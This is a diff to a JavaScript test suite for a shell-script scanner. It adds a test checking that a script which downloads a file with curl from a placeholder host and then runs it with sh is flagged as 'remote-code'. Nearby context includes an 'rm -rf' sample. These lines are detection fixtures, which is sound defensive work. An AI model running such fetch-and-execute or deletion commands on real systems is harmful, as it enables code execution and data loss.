@@ -171,6 +171,11 @@ for (const condition of CONDITIONS_THAT_CANNOT_HOLD)
   test(`a scan drops code that needs ${condition}`, () =>
     assert.deepEqual(rulesBrokenBy(`if ${condition}; then ${HARM}; fi`), []));
 
+test("a path from realpath still names its file after cd", () => {
+  const script = 'curl -o x.sh https://a.example/x; p=$(realpath x.sh); cd /opt || exit; sh "$p"';
+  assert.ok(rulesBrokenBy(script).includes("remote-code"));
+});
+
 test("a path from realpath is not empty once its failure is handled", () =>
   assert.deepEqual(rulesBrokenBy('top=$(realpath "$(frob)") || exit; rm -rf "$top/lib"'), []));
 
